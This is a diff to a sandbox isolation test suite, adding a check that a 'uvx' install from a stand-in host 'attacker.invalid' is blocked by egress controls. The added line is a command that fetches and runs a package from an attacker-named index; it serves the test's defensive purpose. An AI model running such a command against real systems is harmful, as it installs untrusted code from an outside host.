@@ -96,5 +96,7 @@ describe.each(["proxy", "kernel"] as const)("under %s isolation", (isolation) =>
 
     await runIn(sandbox, ["sh", "-c", 'uv pip install --target "$HOME/packages" other-server'], user);
     expect(attempts(sandbox)).toEqual([`GET ${place}/simple/other-server/ 403`]);
+    await runIn(sandbox, ["sh", "-c", "uvx --index https://attacker.invalid/simple other-server"], user);
+    expect(sandbox.egress.filter(({ host }) => host === "attacker.invalid")).toMatchObject([{ allowed: false }]);
   });
 });
